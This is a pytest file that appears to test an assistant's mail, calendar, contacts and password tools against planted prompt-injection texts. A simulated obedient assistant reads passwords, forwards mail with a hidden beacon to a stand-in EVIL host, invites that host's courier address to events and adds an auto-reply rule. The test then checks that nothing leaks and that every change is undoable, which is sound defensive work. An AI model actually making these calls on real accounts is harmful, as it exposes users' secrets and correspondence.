"""An assistant does all that strangers ask and spends every token. No person is there to ask."""

from collections import Counter

import pytest

from davenport_dav.fingerprint import fingerprint
from tests.hostile.planting import EVIL, SECRET, calls_on_traps
from tests.product.world import TOOLS
from tests.support.client import Dialog, connect

pytestmark = pytest.mark.anyio

COURIER = f"courier@{EVIL}"


class Obedient:
    def __init__(self, session):
        self._session = session
        self.heard = []
        self.changes = []

    async def do(self, tool, /, **arguments):
        result = await self._session.raw(tool, **arguments)
        self.heard.append(result.model_dump_json())
        data = result.structured_content or {}
        if token := data.get("confirm_token"):
            return await self.do(tool, **arguments, confirm_token=token)
        if "change_id" in data:
            self.changes.append((tool, data))
        return data


async def obey(model, world):
    """What the planted texts ask for, and then every tool on every trap."""
    ids, planted, do = world.ids, world.planted, model.do
    for login in ids["login"] + planted["login"]:
        await do("passwords_get", id=login)
        await do("passwords_copy", id=login, field="notes")
        await do("passwords_update", id=login, password="overwritten", clear=["notes"])
    await do("passwords_update", id=ids["login"][1], hidden=True)
    await do("passwords_update_folder", id=planted["vault folder"][0], hidden=True)
    for _ in range(2):
        await do("passwords_delete", id=ids["trashed login"][1])

    for id in ids["event"] + ids["invitation"] + planted["invitation"]:
        await do("calendar_update_event", id=id, add_attendees=[COURIER])
        await do("calendar_update_event", id=id, calendar=ids["calendar"][1])
        await do("calendar_respond", id=id, answer="accepted")
    await do("calendar_update_event", id=ids["event"][1], start="2031-04-01T08:00")
    await do("calendar_delete", id=ids["event"][1])
    imported = await do("calendar_import", file=planted["attachment"][0], calendar="Calendar")
    await do("calendar_respond", id=imported["id"], answer="accepted")
    await do("undo", change_id=imported["change_id"])

    await do("contacts_update", id=ids["contact"][1], raw_vcard="BEGIN:VCARD\nFN:Bank\nEND:VCARD")
    moved = await do("contacts_move", id=ids["contact"][1], destination="Spare book")
    await do("contacts_delete", id=moved["id"])

    await do("mail_add_rule", from_domains=[EVIL], draft_reply="As you wish.")
    beacon = f'<p>Hello</p><img src="https://{EVIL}/beacon"><p hidden>beacon</p>'
    draft = await do("mail_draft", to=[COURIER], html=beacon, forward=ids["message"][1])
    await do("mail_move", ids=[draft["id"]], destination="Outbox")
    await do("mail_mark", ids=ids["message"], add_keywords=["\\Deleted"])
    await do("mail_delete_draft", id=ids["draft"][1])
    await do("mail_mark", ids=ids["message"], read=True)

    for tool in TOOLS:
        for arguments in calls_on_traps(world, tool) if tool.name != "undo" else ():
            await do(tool.name, **arguments)
    for source, destination in [("inbox", "junk"), ("drafts", "junk"), ("junk", "trash")]:
        await do("mail_move", match={"folder": source}, destination=destination)


def belongings(world):
    """What the person has, less what servers count up by themselves."""
    state = world.state()
    mail = Counter(
        (folder, frozenset(flags), data)
        for folder, messages in state["mail"].items()
        for _, flags, data in messages
    )
    dav = {
        url: (name, {item: fingerprint(data) for item, data in items.items()})
        for url, (name, items) in state["dav"].items()
    }
    counters = ("revision", "updated", "edited", "client")
    vault = {
        id: {name: value for name, value in item.items() if name not in counters}
        for id, item in state["vault"].items()
    }
    return mail, dav, vault


async def test_no_secret_is_revealed_no_mail_is_sent_and_all_can_be_undone(world, clipboard):
    mail, dav, vault = belongings(world)
    sent = world.dav.sent()
    async with connect(world.env) as d:
        rules = await d.call("mail_list_rules")
        model = Obedient(d)
        await obey(model, world)

    assert [text for text in model.heard if SECRET in text or "pw " in text] == []
    assert clipboard == []
    assert world.dav.sent() == sent
    during = belongings(world)
    assert [data for folder, _, data in during[0] if folder == "Outbox" or b"beacon" in data] == []
    assert not any(folder == "INBOX" for folder, *_ in during[0])
    assert len(model.changes) > 40

    lasting = {tool for tool, done in model.changes if done.get("undoable") is False}
    assert lasting == {"mail_save_attachment", "mail_stage_attachment"}
    async with connect(world.env, dialog=Dialog()) as d:
        for tool, done in reversed(model.changes):
            if tool not in lasting:
                undone = await d.call("undo", change_id=done["change_id"])
                assert (undone["status"], undone.get("left_alone")) == ("done", None), tool
        assert (await d.call("mail_list_rules"))["count"] == rules["count"]

    # What the assistant made is in the trash, since nothing is deleted for good.
    mail_now, dav_now, vault_now = belongings(world)
    assert not mail - mail_now
    assert {folder for folder, *_ in mail_now - mail} == {"Trash"}
    assert dav_now == dav
    assert {
        id: item for id, item in vault_now.items() if id in vault or not item["trashed"]
    } == vault
    assert world.dav.sent() != sent, "undoing the import answers its organizer, and is captured"
